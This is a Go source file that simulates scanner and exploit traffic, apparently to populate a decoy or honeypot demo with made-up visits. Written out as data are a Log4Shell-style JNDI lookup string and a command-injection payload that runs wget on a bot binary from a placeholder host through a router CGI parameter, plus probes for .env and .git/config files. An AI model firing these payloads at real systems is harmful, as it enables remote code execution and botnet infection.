package demo

import (
	"net/url"
	"time"
)

const (
	// Day is a unit for campaigns.
	Day = 24 * time.Hour
	// history is how far back the traffic goes.
	history = 21 * Day
	// recently leaves a visit time to end before the present.
	recently = 5 * time.Minute
)

// A Campaign makes some Visits to one persona, from the first few of the ten made-up Networks.
type Campaign struct {
	Play             func(*Visitor)
	Visits, Networks int
	// The visits are between these two times ago. Zero leaves that end open.
	Since, Until time.Duration
}

// A Target is a persona, as the traffic knows it.
type Target struct {
	Name string
	// Health is a path by which a scanner knows the product.
	Health    string
	Campaigns []Campaign
}

// scans go to every persona.
var scans = []Campaign{
	{Play: scanForAnything, Visits: 220, Networks: 10},
	{Play: fingerprint, Visits: 50, Networks: 3},
	{Play: sprayExploit, Visits: 24, Networks: 7},
	{Play: sprayExploit, Visits: 4, Networks: 7, Since: Day},
}

func scanForAnything(v *Visitor) {
	v.Agent = v.Pick("Mozilla/5.0 zgrab/0.x", "Mozilla/5.0 (X11; Linux x86_64)", "curl/8.5.0", "masscan/1.3")
	v.pickPersona()
	for range 1 + v.traffic.random.IntN(5) {
		v.Send("GET "+v.Pick("/", "/", "/.env", "/.git/config", "/favicon.ico", "/robots.txt", "/wp-login.php",
			"/actuator/health"), "")
	}
}

// pickPersona gives the first a double share.
func (v *Visitor) pickPersona() {
	v.persona = v.traffic.targets[max(0, v.traffic.random.IntN(len(v.traffic.targets)+1)-1)].Name
}

// sprayExploit takes the decoy for some other product. The router's route is made up too.
func sprayExploit(v *Visitor) {
	v.pickPersona()
	if v.Agent = v.Pick("Hello, World", "Hello, World", "${jndi:ldap://203.0.113.83/a}"); v.Agent != "Hello, World" {
		v.Send("GET /", "")
		return
	}
	loader := ";cd /tmp;wget http://203.0.113.82/" + v.Pick("bot.mips", "bot.arm7")
	v.Send("GET /cgi-bin/example-router.cgi?host="+url.QueryEscape(loader), "")
}

func fingerprint(v *Visitor) {
	v.Agent = "ExampleResearchScanner/2.1"
	for _, target := range v.traffic.targets {
		v.persona = target.Name
		v.Send("GET "+target.Health, "")
	}
}
